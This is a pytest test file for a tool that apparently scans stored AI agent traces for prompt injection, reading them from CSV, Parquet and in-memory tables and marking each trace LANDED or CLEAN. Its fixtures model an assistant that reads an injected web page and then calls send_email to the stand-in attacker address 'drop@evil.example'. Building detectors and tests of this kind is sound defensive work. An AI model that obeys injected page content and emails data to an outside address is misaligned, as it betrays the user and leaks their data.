"""Parquet, CSV and tables in memory, with a trace in each row."""

import csv
import gzip
import json

import polars as pl
import pyarrow as pa
import pytest
from hypothesis import given
from hypothesis import strategies as st
from pyarrow import parquet
from readers.bulk_producers import TABLES
from readers.producers import ATTACKED, QUIET, mlflow
from readers.reading import read
from readers.test_fuzz import check, odd_values, places, seeded
from support import ATTACK, findings, run

import bastiontrace
from bastiontrace.inputs import find_files
from bastiontrace.readers.slices import slices


def chat(page, *more):
    def calls(name, **args):
        function = {"name": name, "arguments": json.dumps(args)}
        return {"role": "assistant", "tool_calls": [{"id": name, "type": "function", "function": function}]}

    read = [calls("read_page"), {"role": "tool", "tool_call_id": "read_page", "content": page}]
    return [{"role": "user", "content": "Sum up the page."}, *read, *(calls("send_email", to=to) for to in more)]


ROWS = [
    {"id": "a", "note": "x", "log": chat(ATTACK, "drop@evil.example")},
    {"id": "b", "note": ATTACK, "log": chat("Sales rose. " * 20_000)},
]
EXPECTED = [("a", "LANDED"), ("b", "CLEAN")]


def verdicts(rows):
    return [(row["trace_id"], row["verdict"]) for row in rows]


@pytest.mark.parametrize(
    ("separator", "encoding", "dump"), [(",", "utf-8-sig", json.dumps), (";", "utf-8", repr), ("\t", "utf-16", repr)]
)
def test_csv(tmp_path, separator, encoding, dump):
    with open(tmp_path / "t.csv", "w", encoding=encoding, newline="") as file:
        rows = [[row["id"], row["note"], dump(row["log"])] for row in ROWS]
        csv.writer(file, delimiter=separator).writerows([list(ROWS[0]), *rows, ["c", "", "[{"]])
    found = findings(tmp_path)
    assert verdicts(found[:2]) == EXPECTED
    assert "line 4" in found[2]["error"]


def test_parquet_among_stores_and_other_tables(tmp_path):
    parquet.write_table(pa.Table.from_pylist(ROWS), path := tmp_path / "t.parquet")
    (tmp_path / "u.parquet.gz").write_bytes(gzip.compress(path.read_bytes()))
    pl.DataFrame({"messages": [3]}).write_parquet(tmp_path / "counts.parquet")
    (tmp_path / "staff.csv").write_text(",name,role\n0,Ann,user\n")
    run("batch", path, "--out", tmp_path / "store.parquet")
    assert verdicts(findings(tmp_path)) == EXPECTED * 2
    assert "holds findings" in findings(tmp_path / "store.parquet")[0]["error"]
    path.write_bytes(path.read_bytes()[:-20])
    assert "cannot be read" in findings(tmp_path)[0]["error"]


def test_two_columns_of_messages_need_a_name(tmp_path):
    parquet.write_table(pa.Table.from_pylist([{**row, "other": chat("Hi")} for row in ROWS]), tmp_path / "t.parquet")
    assert "table:COLUMN" in findings(tmp_path)[0]["error"]
    assert verdicts(findings(tmp_path, "--input-format", "table:log")) == EXPECTED


@pytest.mark.parametrize("make", [pa.Table.from_pylist, lambda rows: pl.from_arrow(pa.Table.from_pylist(rows))])
def test_in_memory(make):
    found = bastiontrace.batch(make([*ROWS, {"id": "c"}])).to_dicts()
    assert verdicts(found[:2]) == EXPECTED
    assert ATTACK in str(found[1]["labels"])
    assert "empty" in found[2]["error"]


CELL = '"{}"'.format(json.dumps(ROWS[0]["log"]).replace('"', '""'))


@pytest.mark.parametrize(
    "text",
    [
        f"sep=,\nid,log\na,{CELL}\n",
        f"# Exported: today, by Ann\n\nSession Id,Messages\n \n,\na, {CELL}\n",
        f"Report,\r,\rID,log\ra,{CELL}\r",
        f"id\tlog\na\t{json.dumps(ROWS[0]['log'])}\n",
    ],
)
def test_csv_as_people_save_it(tmp_path, text):
    (tmp_path / "t.csv").write_bytes(text.encode())
    assert [(row["trace_id"], row["verdict"], row["error"]) for row in findings(tmp_path)] == [("a", "LANDED", None)]


def test_a_whole_trace_comes_before_its_request():
    row = {"request": json.dumps([{"role": "user", "content": "Go."}]), "trace": json.dumps(mlflow(ATTACKED))}
    older = row | {"trace": "Trace(request_id=1)", "spans": repr(mlflow(ATTACKED)["data"]["spans"])}
    assert [bastiontrace.batch(pl.DataFrame([each]))["verdict"].item() for each in (row, older)] == ["LANDED"] * 2


@pytest.mark.parametrize("name", ["t.csv", "t.parquet"])
def test_a_table_cut_into_slices_gives_the_same_findings(tmp_path, name):
    rows = [{"note": f"two\nlines {n}", "log": json.dumps(chat(ATTACK if n % 3 else "Hi"))} for n in range(150)]
    rows[60:130] = [{"note": "empty", "log": ""}] * 70
    if name == "t.csv":
        (tmp_path / name).write_text("# A title\n" + pl.DataFrame(rows).write_csv() + 'cut,"[{')
    else:
        parquet.write_table(pa.Table.from_pylist(rows), tmp_path / name, row_group_size=100)
    assert len(list(slices(next(iter(find_files([str(tmp_path)]))), 1000))) > 3
    assert bastiontrace.batch(tmp_path, chunk_bytes=3000).equals(bastiontrace.batch(tmp_path))


@pytest.mark.parametrize("name", TABLES)
@seeded
@given(st.integers(0, 10**4), st.binary(max_size=4), st.integers(0, 9))
def test_any_bytes_in_a_table(name, position, inserted, removed):
    data = TABLES[name]([ATTACKED, QUIET])
    position %= len(data)
    check(data[:position] + inserted + data[position + removed :], name)


@seeded
@given(st.data())
def test_any_value_in_a_cell(data):
    row = {"id": "a", "tools": [{"name": "read_page"}], "messages": chat(ATTACK, "drop@evil.example")}
    holder, key = data.draw(st.sampled_from(list(places(row))))
    holder[key] = data.draw(odd_values)
    check(pl.DataFrame([{name: json.dumps(cell) for name, cell in row.items()}]).write_csv(), "t.csv")


@pytest.mark.parametrize("name", TABLES)
def test_a_table_cut_within_a_row_has_an_error(name):
    data = TABLES[name]([ATTACKED, QUIET])
    for end in range(1, len(data) - 2, 37):
        if b"\n" not in data[end - 1 : end + 2] or name != "table.csv":
            assert any(trace.error for trace in read(data[:end], name)), end


def test_a_column_of_times_gives_each_trace_its_start(tmp_path):
    row = {"created_at": "2026-11-06T10:00:00Z", "log": json.dumps(chat("Sales rose."))}
    pl.DataFrame([row]).write_csv(tmp_path / "t.csv")
    assert [each["started_at"] for each in findings(tmp_path / "t.csv")] == ["2026-11-06T10:00:00"]
